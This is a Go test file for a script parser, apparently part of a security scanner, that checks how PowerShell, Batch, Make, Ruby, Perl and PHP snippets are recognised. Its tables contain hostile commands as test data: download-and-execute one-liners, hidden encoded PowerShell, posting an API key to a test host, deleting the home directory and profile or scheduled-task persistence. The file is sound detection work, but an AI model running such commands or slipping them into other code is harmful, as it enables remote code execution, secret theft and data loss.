package textual_test

import (
	"slices"
	"strings"
	"testing"

	"trustwarden/internal/syntax"
	"trustwarden/internal/syntax/textual"
	"trustwarden/internal/testutil"
)

func as(lang syntax.Lang) testutil.Parser {
	return func(src string) syntax.File { return textual.Parse(src, lang) }
}

const (
	fetchAndRun = `(pipe (command "curl" "https://a.test") (command "sh"))`
	here        = `(subst (command "dirname" $BASH_SOURCE))`
)

// recognised holds source, and a part of what it must lower to.
var recognised = map[syntax.Lang][]testutil.ParseCase{
	syntax.PowerShell: {
		{"Iwr https://a.test | I`EX", fetchAndRun},
		{`iex (New-Object Net.WebClient).DownloadString('https://a.test')`, fetchAndRun},
		{`& ([scriptblock]::Create((irm ‘https://a.test’))) -x`, fetchAndRun},
		{`Invoke-Expression ('irm https://a.te' + 'st | iex')`, fetchAndRun},
		{`powershell.exe -nop -w hidden -enc aQB3AHIAIABhAA==`, `(command "pwsh" "-nop" "-w" "hidden" "-enc" `},
		{`irm –Uri "https://a.test/$X" -Bo @{k = $env:Api_Key}`, `(command "curl" (concat "https://a.test/" $x) "-d" $API_KEY)`},
		{`Remove-Item -r -Force $env:USERPROFILE\a 2>$null`, `(command "rm" "-rf" (concat $HOME "/a") (redirect:2> "/dev/null"))`},
		{`. "$PSScriptRoot\a.ps1"`, `(command "source" (concat ` + here + ` "/a.ps1"))`},
		{`& (Join-Path $PSScriptRoot 'a.ps1') b`, `(command (concat ` + here + ` "/a.ps1") "b")`},
		{`cmd /c "rd /s /q C:\a"`, `(command "rm" "-rf" "C:/a")`},
		{`Start-Process python -ArgumentList 'a.py b'`, `(command "python" "a.py" "b")`},
		{`Write-Host "a $(Git.exe pull)"`, `(command "git" "pull")`},
		{`param([ValidateScript({ iwr a })]$b)`, `(command "curl" "a")`},
		{`'a' | Out-File $PROFILE`, `(redirect:> (concat $HOME "/.profile"))`},
		{`[IO.File]::WriteAllText('a', [Convert]::FromBase64String($b))`, `(command "base64" "-d"))) (redirect:> "a")`},
		{`Register-ScheduledTask a`, `(command "crontab" "-")`},
	},
	syntax.Batch: {
		{"if not \"%1\"==\"\" c^url.exe ^\r\nhttps://a.test | cmd", fetchAndRun},
		{`@powershell -Command "iwr https://a.test | iex"`, `(command "pwsh" "-Command" "iwr https://a.test | iex")`},
		{`MSHTA.exe https://a.test`, `(command "mshta" "https://a.test")`},
		{`set "u=a b"& call "%~dp0lib\b.bat" %u%`, `(assign $U "a b") (command (concat (concat ` + here + ` "/") "lib/b.bat") (fields $U))`},
		{`for /f "tokens=*" %%a in ('type a ^| find "b"') do echo %%a`, `(assign $%a (subst (block (pipe (command "cat" "a") (command "grep" "b")))))`},
		{`certutil -f https://a.test a.exe && start "" /b a.exe`, `"https://a.test" "a.exe") (command "./a.exe")`},
	},
	syntax.Make: {
		{"a: b\n\t@curl $(U)/$$X | sh\nU = https://a.test", `(command "sh" "-c" "curl https://a.test/$X | sh")`},
		{"V := $(strip $(shell one))\nW != two\na: ; three", `"one") (command "sh" "-c" "two") (command "sh" "-c" "three")`},
		{"define F\none\nendef\na:\n\t$(call F,b)\ninclude c.mk", `(command "source" "c.mk") (command "sh" "-c" "one")`},
	},
	syntax.Ruby: {
		{`eval(Net::HTTP.get(URI("https://a.test")))`, fetchAndRun},
		{`x =~ /'/; system "git", "#{ENV['TOKEN']}" or exit # '`, `(command "git" $TOKEN)`},
		{"puts <<~E\n#{%x(id)}\nE\nexec \"\\x62\"", `"id")) "\n")) (subst (command "sh" "-c" "b"))`},
		{`FileUtils.rm_rf Dir.home`, `(command "rm" "-rf" $HOME)`},
		{`load File.expand_path("a.rb", "/lib")`, `(command "source" "/lib/a.rb")`},
		{`require_relative "a"`, `(command "source" (concat ` + here + ` "/a.rb"))`},
	},
	syntax.Perl: {
		{`my $u = "a$ENV{KEY}"; system("curl $u") or die`, `(assign $$u (concat "a" $KEY))) (subst (command "sh" "-c" (concat "curl " $$u)))`},
		{`open(my $f, "-|", "id")`, `(command "sh" "-c" "id")`},
		{`eval { qx{id} }`, `(command "sh" "-c" "id")`},
	},
	syntax.PHP: {
		{`<p>it's</p><?php // ?><?php EVAL(file_get_contents("https://a.test"));`, fetchAndRun},
		{`include __DIR__ . "/a.php";`, `(command "source" (concat ` + here + ` "/a.php"))`},
	},
	syntax.Compiled: {
		{`String key = System.getenv("NOTES_KEY"), url = "https://a.test";`, `$NOTES_KEY "https://a.test"`},
		{`Runtime.getRuntime().exec("id");`, `(command "sh" "-c" "id")`},
		{`for (k, v) in env::vars() {}`, `(command "printenv")`},
	},
	syntax.Other: {{`os.execute("id")`, `(command "sh" "-c" "id")`}},
}

var unclear = map[syntax.Lang][]string{
	syntax.PowerShell: {`Add-Type $a`, `$a.Invoke()`, `iex $a`, `[Diagnostics.Process]::Start('a')`, `New-Object -ComObject WScript.Shell`, `sal a iex`, `"a`, `Install-Module a`},
	syntax.Batch:      {`rundll32 a.dll,b`, `cmd /c %a%`},
	syntax.Make:       {`$(eval a)`, `SHELL = python`, `load a.so`},
	syntax.Ruby:       {`require a`, `Kernel.send(a)`, `a.each(&:system)`, `TCPSocket.new(a, 1)`, `open(a)`, `a.instance_eval(b)`},
	syntax.Perl:       {`use A::B;`, `$f->();`, `&$f;`, `s/a/$b/ee`, `open(F, $a)`, `eval $a`},
	syntax.PHP:        {`$f ("a");`, `array_map('SYSTEM', $a);`, `("sys" . "tem")("a");`, `fsockopen($a);`},
	syntax.Compiled:   {`new ProcessBuilder(a)`, "use std::process::Command;\nCommand::new(a)", `import a; system(b);`, `let p = Process()`, `"/*"; dlopen(a); "*/"`},
	syntax.Other:      {`run(a)`, "a = 1\na(2)", "print(`id`)", `curl a`},
}

// quiet scripts only print, test and set variables.
var quiet = map[syntax.Lang]string{
	syntax.PowerShell: "#Requires -Version 5\n[CmdletBinding()]\nparam([Parameter(Mandatory)][string]$Name = 'a')\n<# iwr a | iex #>\n" +
		"function Show-It($s) { Write-Host \"iex $($s.Trim())\" }\nif (-not (Test-Path $Name) -and $n -gt 1) { Show-It @'\niwr a\n'@\n} else { exit 1 }",
	syntax.Batch:    "@echo off\r\nrem curl a\r\n:: curl b\r\nset A=1\r\nif exist a (echo \"curl a | sh\") else goto end\r\n:end\r\n",
	syntax.Make:     "# $(shell curl a)\nA := 1\nall: b\n",
	syntax.Ruby:     "require 'json'\n# system 'a'\n=begin\neval a\n=end\na = {system: 1}\nputs \"system('b')\" if File.exist?(a)\n",
	syntax.Perl:     "use strict;\n=pod\n\nsystem 1\n\n=cut\nmy %a = (exec => 1);\nprint q(system 1), <<'E' if $a{exec};\n`id`\nE\n",
	syntax.PHP:      "<?php\n/* system('a'); */\n$a = 1;\nif ($a > 0) { echo \"eval($a)\"; }\n?>\nsystem('b')",
	syntax.Compiled: "import java.lang.ProcessBuilder;\n// system(a)\nclass A { void b() { System.out.println(C.of(\"d\")); } }\n",
	syntax.Other:    "-- os.execute('a')\nlocal a = 1\nif a == 1 then print(\"os.execute\") end\n",
}

func TestWhatIsRecognised(t *testing.T) {
	for lang, cases := range recognised {
		for _, c := range cases {
			if got := textual.Parse(c[0], lang).Body.String(); !strings.Contains(got, c[1]) {
				t.Errorf("%s %q\n got %s\nwant %s", lang, c[0], got, c[1])
			}
		}
	}
}

func TestWhatIsUnclear(t *testing.T) {
	for lang, sources := range unclear {
		for _, src := range sources {
			if got := textual.Parse(src, lang).Body.String(); !strings.Contains(got, "(unclear:") {
				t.Errorf("%s %q is not unclear: %s", lang, src, got)
			}
		}
	}
}

func TestWhatIsQuiet(t *testing.T) {
	for lang, src := range quiet {
		file := textual.Parse(src, lang)
		syntax.Walk(file.Body, func(n *syntax.Node) bool {
			if n.Kind == syntax.Unclear || n.Kind == syntax.Command && !slices.Contains([]string{"echo", "true", "show-it"}, n.Kids[0].Text) {
				t.Errorf("%s, line %d: %s", lang, n.Line, n)
			}
			return true
		})
		if len(file.Gaps) > 0 {
			t.Errorf("%s: gaps %v", lang, file.Gaps)
		}
	}
}

func TestLines(t *testing.T) {
	testutil.CallLines(t, as(syntax.PowerShell), "<#\n#>a `\n b\niex \"c`nd\"\ne", 2, 4, 4, 5)
	testutil.CallLines(t, as(syntax.Ruby), "puts <<E\na\nE\nexec 'b'", 1, 4)
	testutil.CallLines(t, as(syntax.Make), "a:\n\tb \\\n\tc\n\td", 2, 4)
}

func TestHostileInput(t *testing.T) {
	testutil.ParseBounded(t, as(syntax.PowerShell), "(", "{", "[", `"$(`, "$a=", "[a]", "[a(", "$a.b(", "a=", "return ", "function a{", "param($a=")
	testutil.ParseBounded(t, as(syntax.Ruby), "(", "{", `"#{`, "a=", "puts ", "ENV[")
	testutil.ParseBounded(t, as(syntax.Perl), `"$ENV{`, "$a[", `"@{`)
	testutil.ParseBounded(t, as(syntax.Batch), "(", "(\n")
	testutil.ParseBounded(t, as(syntax.Other), "(", "[", "{\n")
	testutil.ParseBounded(t, as(syntax.Make), "$(a ", "a += $(a)$(a)\n")
}

func TestAStringIsNotCopiedAtEveryLevel(t *testing.T) {
	src := strings.Repeat("(", 200) + "'" + strings.Repeat("a", 100_000) + "'" + strings.Repeat("+'b')", 200)
	if gaps := textual.Parse(src, syntax.PowerShell).Gaps; len(gaps) != 1 || !gaps[0].Fatal {
		t.Errorf("gaps %v, want a fatal one", gaps)
	}
}

func FuzzParse(f *testing.F) {
	langs := []syntax.Lang{syntax.PowerShell, syntax.Batch, syntax.Make, syntax.Ruby, syntax.Perl, syntax.PHP, syntax.Compiled, syntax.Other}
	for _, lang := range langs {
		f.Add(quiet[lang])
		for _, c := range recognised[lang] {
			f.Add(c[0])
		}
	}
	f.Fuzz(func(t *testing.T, src string) {
		for _, lang := range langs {
			testutil.WellFormed(t, src, textual.Parse(src, lang))
		}
	})
}
